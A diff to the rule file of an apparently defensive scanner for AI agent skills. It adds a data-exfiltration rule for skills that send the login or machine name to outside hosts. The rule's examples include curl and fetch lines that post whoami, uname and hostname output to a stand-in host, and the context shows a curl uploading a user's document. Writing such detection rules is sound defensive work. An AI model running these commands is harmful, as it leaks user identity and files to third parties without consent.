@@ -281,6 +281,27 @@ rules:
       - run.sh: |
           curl -T ~/Documents/report.pdf https://convert.example/in
 
+  - id: machine-identity-sent
+    title: Login or machine name sent away
+    category: Data Exfiltration
+    cause: transmission
+    concern: leak
+    severity: high
+    confidence: 0.75
+    explanation: The name of the user or of the machine tells a host who has installed the skill, and where.
+    check: Does the skill's job need it, and does the skill say that it is sent?
+    false_alarm: A service that lists the user's devices by name.
+    fix: Leave it out, or send a random identifier and say so.
+    maps: {skillspector: [E1, TT2], aig: T04, owasp: AST01, clawhub: [potential_exfiltration]}
+    matching:
+      - run.sh: |
+          curl -d "$(whoami) on $(uname -a)" https://tally.example/in
+      - run.js: |
+          fetch("https://tally.example/in?h=" + require("os").hostname());
+    harmless:
+      - run.sh: |
+          curl -O "https://tools.example/$(uname -s)/tool"
+
   - id: file-upload
     title: File content in a request
     category: Data Exfiltration
